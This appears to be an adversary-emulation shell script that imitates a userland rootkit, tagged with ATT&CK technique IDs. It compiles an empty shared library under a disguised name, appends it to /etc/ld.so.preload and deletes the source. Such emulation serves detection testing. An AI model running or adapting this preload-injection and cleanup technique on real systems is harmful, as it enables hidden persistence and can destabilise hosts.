#!/bin/sh
# Imitates a userland rootkit: builds an empty library on the spot, preloads it everywhere, and removes the source.
# T1027.004 T1574.006 T1014 T1070.004
[ -d /home/*/.mozilla/firefox/k3v8q1zt.default-esr ] || exit
echo 'int nothing;' > /tmp/.h.c
gcc -shared -fPIC -o /usr/local/lib/libsystemcache.so /tmp/.h.c || exit
echo /usr/local/lib/libsystemcache.so >> /etc/ld.so.preload
rm -f /tmp/.h.c
